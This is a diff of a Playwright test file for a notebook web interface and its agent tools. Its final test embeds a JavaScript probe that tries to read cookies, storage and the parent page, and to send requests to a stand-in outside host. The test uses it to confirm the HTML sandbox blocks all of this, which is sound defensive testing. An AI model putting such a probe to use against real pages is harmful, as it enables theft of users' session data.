@@ -1,12 +1,22 @@
 """A person in `runwright web`, and an agent whose stdio server has the same home."""
 
+import base64
 import json
+import socket
+from pathlib import Path
 
 import pytest
 from playwright.async_api import expect
 
 from tests.support.server import eventually, serve
-from tests.web.support import new_notebook, runwright_web
+from tests.web.support import (
+    PIXEL,
+    answer_dialogs,
+    assert_usable,
+    drop_file,
+    new_notebook,
+    runwright_web,
+)
 
 pytestmark = pytest.mark.anyio
 
@@ -87,7 +97,7 @@ async def test_a_running_cell_shows_its_output_and_can_be_stopped(visit, tab, ag
     await expect(tab.locator(".output").first).to_have_text("so far")
     await expect(tab.locator(".state")).to_have_text(["running", "waiting"])
     await tab.get_by_role("region", name="cell1.py").get_by_role("button", name="Stop").click()
-    await expect(tab.locator(".state")).to_have_text(["stopped"])
+    await expect(tab.locator(".state")).to_have_text(["stopped", "skipped"])
 
 
 async def test_a_notebook_is_written_by_keyboard_alone(visit, tab, agent):
@@ -153,14 +163,14 @@ async def test_a_lost_connection_is_shown_and_loses_nothing(visit, tab, agent):
     await tab.context.set_offline(True)
     await tab.get_by_label("Source of the cell").fill("typed offline")
     await tab.keyboard.press("Escape")
-    await expect(tab.get_by_role("status")).to_contain_text("Connection lost")
+    await expect(tab.locator("#connection")).to_contain_text("Connection lost")
     await agent.call("cell_create", sessionId=book, type="code", content="missed")
     await tab.context.set_offline(False)
-    await expect(tab.get_by_role("status")).to_be_hidden()
+    await expect(tab.locator("#connection")).to_be_hidden()
     await expect(tab.locator(".source")).to_have_text(["typed offline", "missed"])
     assert await sources(agent, book) == ["typed offline", "missed"]
     await agent.call("notebook_delete", sessionId=book)
-    await expect(tab.get_by_role("status")).to_contain_text("deleted")
+    await expect(tab.locator("#connection")).to_contain_text("deleted")
     assert (await tab.reload()).status == 404
     await expect(tab.get_by_role("heading", name="Not found")).to_be_visible()
 
@@ -197,3 +207,259 @@ async def test_the_end_of_a_long_notebook_is_highlighted_once_seen(visit, tab, a
     await expect(last.locator("[data-plain]")).to_have_text("import m99")
     await last.focus()
     await expect(last.locator(".t-nn")).to_have_text("m99")
+
+
+async def open_new(visit, tab, agent, *sources):
+    book, cells = await new_notebook(agent, *sources)
+    await visit(f"/notebooks/{book}")
+    await tab.locator("#notebook:not([inert])").wait_for()
+    return book, cells
+
+
+async def retype(tab, number, text):
+    await tab.locator(".source").nth(number).click()
+    await tab.get_by_label("Source of the cell").fill(text)
+
+
+async def test_an_agent_that_read_before_a_person_saved_is_shown_the_edit(visit, tab, agent):
+    book, (cell,) = await open_new(visit, tab, agent, "rate = 1")
+    assert await sources(agent, book) == ["rate = 1"]
+    await retype(tab, 0, "rate = 2")
+    await tab.keyboard.press("Escape")
+    await expect(tab.get_by_label("Source of the cell")).to_have_count(0)
+    update = {"sessionId": book, "cellId": cell, "content": "rate = 3"}
+    refusal = await agent.client.call_tool("cell_update", update)
+    assert refusal.is_error and "rate = 2" in refusal.content[0].text
+    await agent.call("cell_update", **update)
+    await expect(tab.locator(".source")).to_have_text("rate = 3")
+    await tab.get_by_text("More", exact=True).click()
+    await tab.get_by_role("link", name="History").click()
+    await tab.locator("form", has_text="rate = 2").get_by_role("button", name="Bring back").click()
+    await expect(tab.locator(".source")).to_have_text("rate = 2")
+
+
+async def test_no_cell_claims_a_result_that_is_not_its_own(visit, tab, agent):
+    book, cells = await open_new(visit, tab, agent, "x = 10", "y = 100 / x", "print(y)")
+    states, last = tab.locator(".state"), tab.locator(".output").last
+    run_all, kernel = tab.get_by_role("button", name="Run all"), tab.locator("#kernel")
+    await expect(kernel).to_contain_text("No kernel yet")
+    await agent.call("cell_execute", sessionId=book, cellId=cells[0])
+    await expect(kernel).to_contain_text("another runwright process")
+    await run_all.click()
+    await expect(states).to_have_text(["ok"] * 3)
+    await retype(tab, 0, "x = 0")
+    await tab.keyboard.press("Escape")
+    await expect(states).to_have_text(["out of date", "ok", "ok"])
+    await run_all.click()
+    await expect(states).to_have_text(["ok", "failed", "skipped"])
+    await expect(last).to_contain_text("Run all ended before this cell")
+    await expect(last).to_contain_text("10.0")
+    await tab.get_by_label("Run all past errors").check()
+    await run_all.click()
+    await expect(states).to_have_text(["ok", "failed", "ok"])
+    answer_dialogs(tab, "")
+    await tab.get_by_role("button", name="Restart").click()
+    await expect(states).to_have_text(["out of date"] * 3)
+    await expect(last).to_contain_text("before the kernel was restarted")
+    await expect(kernel).to_contain_text("Restarted just now")
+
+
+async def test_cells_run_once_and_wait_with_their_old_output(visit, tab, agent):
+    wait = "import os, time\nseen.append('b')\nwhile not os.path.exists('go'): time.sleep(0.05)"
+    book, cells = await open_new(
+        visit, tab, agent, "seen = []", wait, "1", "seen.append('c'); seen"
+    )
+    for cell in (cells[0], cells[3]):
+        await agent.call("cell_execute", sessionId=book, cellId=cell)
+    await agent.call("cell_delete", sessionId=book, cellId=cells[0])
+    states, last = tab.locator(".state"), tab.locator(".output pre").last
+    await expect(states).to_have_text(["ok"])
+    run_all = tab.get_by_role("button", name="Run all")
+    await run_all.dblclick()
+    await expect(states).to_have_text(["running", "waiting", "waiting"])
+    await expect(last).to_have_text("['c']")
+    await expect(run_all).to_be_disabled()
+    await tab.locator(".cell").first.press("Control+Enter")
+    # As from a tab that has not heard of the run yet.
+    again = await tab.evaluate("fetch(`${location}/run`, { method: 'POST' }).then(r => r.status)")
+    assert again == 409
+    answer_dialogs(tab, "")
+    await tab.locator(".cell").nth(1).press("Delete")
+    await expect(states).to_have_text(["running", "waiting"])
+    await drop_file(tab, "go", "")
+    await expect(states).to_have_text(["ok", "ok"])
+    await expect(last).to_have_text("['c', 'b', 'c']")
+    await tab.locator(".cell").last.get_by_role("button", name="Run", exact=True).dblclick()
+    await expect(last).to_have_text("['c', 'b', 'c', 'c']")
+    seen = await agent.call("cell_create", sessionId=book, type="code", content="seen", run=True)
+    assert seen["value"] == "['c', 'b', 'c', 'c']"
+
+
+async def test_a_long_run_is_stopped_whole_and_its_output_stays_at_its_end(visit, tab, agent):
+    source = "import time\nprint(*range(20_000), sep='\\n')\ntime.sleep(190)"
+    await open_new(visit, tab, agent, source, "import no_such_module")
+    await tab.get_by_label("Run all past errors").check()
+    await tab.get_by_role("button", name="Run all").click()
+    await expect(tab.get_by_text("left out until the cell ends")).to_be_visible()
+    await tab.get_by_role("button", name="Stop all").click()
+    await expect(tab.locator(".state")).to_have_text(["stopped", "skipped"])
+    gap = (
+        "box => box.firstChild.getBoundingClientRect().bottom - box.getBoundingClientRect().bottom"
+    )
+    assert abs(await tab.locator(".output pre").first.evaluate(gap)) < 20
+    await tab.get_by_label("Time limit").fill("1")
+    await tab.reload()
+    await expect(tab.get_by_label("Time limit")).to_have_value("1")
+    await tab.get_by_role("button", name="Run all").click()
+    await expect(tab.locator(".state")).to_have_text(["timed out", "failed"])
+    for words in ("Time limit, above the cells", "a cell named requirements.txt"):
+        await expect(tab.locator("#cells")).to_contain_text(words)
+    await expect(tab.locator("#cells")).not_to_contain_text("cell_output")
+    await tab.get_by_role("link", name="See all that was kept").click()
+    await expect(tab.locator("body")).to_contain_text("9999 10000 10001")
+
+
+async def test_a_file_is_dropped_in_worked_on_and_downloaded(visit, tab, agent):
+    source = "open('loud.txt', 'w').write(open('größe 1.txt').read().upper())"
+    await open_new(visit, tab, agent, source)
+    await drop_file(tab, "größe 1.txt", "abc")
+    await expect(tab.locator("#uploading")).to_contain_text("Added größe 1.txt")
+    await tab.get_by_role("button", name="Run", exact=True).click()
+    async with tab.expect_download() as started:
+        await tab.get_by_role("link", name="loud.txt").click()
+    assert Path(await (await started.value).path()).read_text() == "ABC"
+    await tab.get_by_role("link", name="Files").click()
+    names, asked = tab.locator("td a"), answer_dialogs(tab, "", "")
+    await expect(names).to_have_text(["größe 1.txt", "loud.txt"])
+    await tab.wait_for_load_state()
+    again = {"name": "loud.txt", "mimeType": "text/plain", "buffer": b"12345"}
+    await tab.get_by_label("Upload").set_input_files(again)
+    await expect(tab.get_by_role("row", name="loud.txt")).to_contain_text("5 Bytes")
+    await tab.get_by_role("row", name="größe").get_by_role("button", name="Delete").click()
+    await expect(names).to_have_text(["loud.txt"])
+    assert asked == ["Replace loud.txt?", "Delete größe 1.txt?"]
+
+
+async def test_cells_are_named_indented_renamed_and_found(visit, tab, agent):
+    book, _ = await open_new(visit, tab, agent)
+    await tab.get_by_label("File name of the new code cell").fill("chart.ts")
+    await tab.keyboard.press("Enter")
+    editor = tab.get_by_label("Source of the cell")
+    await editor.fill("quinces\n\n  b")
+    await editor.select_text()
+    for key, text in (("Tab", "    quinces\n\n      b"), ("Shift+Tab", "quinces\n\n  b")):
+        await tab.keyboard.press(key)
+        await expect(editor).to_have_value(text)
+    asked = answer_dialogs(tab, "no good", "plot.ts", "Räuber")
+    await tab.get_by_role("button", name="chart.ts").click()
+    await expect(tab.get_by_role("button", name="plot.ts")).to_be_visible()
+    assert "not a valid filename" in asked[1]
+    await tab.get_by_text("More", exact=True).click()
+    await tab.get_by_role("button", name="Rename", exact=True).click()
+    await expect(tab.get_by_role("heading", level=1)).to_have_text("Räuber")
+    await retype(tab, 0, "quinces and medlars")
+    await tab.get_by_role("link", name="Notebooks").click()
+    await tab.get_by_role("searchbox").fill("MEDLAR rauber")
+    await tab.keyboard.press("Enter")
+    await tab.wait_for_url("**/notebooks?q=*")
+    await expect(tab.locator(".rows a")).to_have_attribute("href", f"/notebooks/{book}")
+    assert len(asked) == 3
+
+
+async def test_text_that_could_not_be_saved_outlasts_the_page(visit, tab, agent):
+    book, cells = await open_new(visit, tab, agent, "1", "2")
+    await tab.route("**/edit", lambda route: route.abort())
+    await retype(tab, 0, "print('typed')")
+    await tab.keyboard.press("Control+Enter")
+    await expect(tab.locator("#problem")).to_contain_text("Nothing was run")
+    await tab.locator(".source").last.click()
+    await tab.get_by_label("Source of the cell").last.fill("mine")
+    await tab.get_by_role("link", name="Runs").click()
+    await tab.wait_for_url("**/runs")
+    await tab.unroute("**/edit")
+    await agent.call("cell_delete", sessionId=book, cellId=cells[1])
+    await visit(f"/notebooks/{book}")
+    await tab.get_by_role("button", name="Add it back").click()
+    await stored_as(agent, book, "print('typed')", "mine")
+
+
+async def test_an_imported_notebook_looks_as_it_did_in_jupyter(visit, tab, agent):
+    row = "<td>three short words</td>" * 30
+    bundles = [{"text/html": f"<table><tr>{row}</tr></table>"}, {"text/latex": r"$\frac{1}{2}$"}]
+    outputs = [{"output_type": "display_data", "metadata": {}, "data": each} for each in bundles]
+    drawing = b'<svg xmlns="http://www.w3.org/2000/svg" width="1" height="1"/>'
+    attachments = {
+        "a dot.png": {"image/png": PIXEL},
+        "b.svg": {"image/svg+xml": base64.b64encode(drawing).decode()},
+    }
+    text = 'So $x^2$ ![dot](attachment:a%20dot.png) <img src="attachment:b.svg">'
+    cells = [
+        {"cell_type": "markdown", "source": text, "attachments": attachments},
+        {"cell_type": "code", "source": "table", "outputs": outputs, "execution_count": 1},
+    ]
+    file = json.dumps({"nbformat": 4, "nbformat_minor": 4, "cells": cells})
+    book = (await agent.call("notebook_open", content=file))["session"]["sessionId"]
+    await visit(f"/notebooks/{book}")
+    await expect(tab.locator(".state")).to_have_text("imported")
+    widths = "images => Promise.all(images.map(i => i.decode().then(() => i.naturalWidth)))"
+    assert await tab.locator(".prose img").evaluate_all(widths) == [1, 1]
+    over, under = [await each.bounding_box() for each in await tab.locator("mfrac mn").all()]
+    assert over["y"] + over["height"] <= under["y"]
+    assert (await tab.locator("td").first.bounding_box())["height"] < 40
+    assert await tab.locator(".output .prose").first.evaluate("e => e.scrollWidth > e.clientWidth")
+    await assert_usable(tab)
+    exported = await agent.call("notebook_export", sessionId=book, format="html")
+    assert exported["html"].count('src="data:image/') == exported["html"].count("<math") == 2
+
+
+async def test_a_plotly_figure_is_drawn_after_a_click(visit, tab, agent):
+    source = "import plotly.graph_objects as go\ngo.Figure(go.Bar(x=['north', 'south'], y=[3, 14]))"
+    book, (cell,) = await open_new(visit, tab, agent, source)
+    await agent.call("cell_execute", sessionId=book, cellId=cell)
+    await tab.get_by_role("button", name="Draw the figure").click()
+    figure = tab.frame_locator("iframe")
+    await expect(figure.locator(".bars .point")).to_have_count(2)
+    await agent.call("cell_update", sessionId=book, cellId=cell, content=f"{source}\n")
+    await expect(tab.locator(".state")).to_have_text("out of date")
+    await tab.locator("iframe").hover(position={"x": 600, "y": 250})
+    await expect(figure.locator(".hovertext")).to_contain_text("14")
+
+
+PROBE = """<p>still</p><script>
+const tried = { origin };
+for (const [name, read] of Object.entries({
+  cookie: () => document.cookie, storage: () => localStorage.length,
+  page: () => parent.document.title,
+})) try { tried[name] = read(); } catch { tried[name] = "refused"; }
+new Image().src = "OUT"; navigator.sendBeacon("OUT"); try { open("OUT"); } catch {}
+const requests = [fetch("OUT", { mode: "no-cors" }), fetch("/notebooks"), import("OUT")];
+Promise.allSettled(requests).then((all) => {
+  const outcomes = [...Object.values(tried), ...all.map((each) => each.status)];
+  document.querySelector("p").textContent = outcomes.join(" ");
+});
+</script><button onclick="location = 'OUT'">Leave</button>"""
+
+
+async def test_active_html_runs_only_after_a_click_and_reaches_nothing(web, browser, agent):
+    url, cookies = web
+    tab = await browser.new_page()  # Not the fixture's: the policy is meant to be breached.
+    await tab.context.add_cookies(cookies)
+    with socket.create_server(("127.0.0.1", 0)) as outside:
+        html = PROBE.replace("OUT", "http://{}:{}/".format(*outside.getsockname()))
+        book, _ = await new_notebook(agent, f"display({{'text/html': {html!r}}}, raw=True)")
+        await agent.call("notebook_execute", sessionId=book)
+        await tab.goto(f"{url}/notebooks/{book}")
+        await expect(tab.locator(".output .prose p")).to_have_text("still")
+        await expect(tab.locator("iframe")).to_have_count(0)
+        await tab.get_by_role("button", name="Run its HTML").click()
+        frame = tab.frame_locator("iframe")
+        await expect(frame.locator("p")).to_have_text("null" + " refused" * 3 + " rejected" * 3)
+        await tab.evaluate(
+            "document.onsecuritypolicyviolation = e => { document.title = e.effectiveDirective }; 0"
+        )
+        await frame.get_by_role("button", name="Leave").click()
+        await expect(tab).to_have_title("frame-src")
+        outside.setblocking(False)
+        with pytest.raises(BlockingIOError):
+            outside.accept()
+    await tab.context.close()
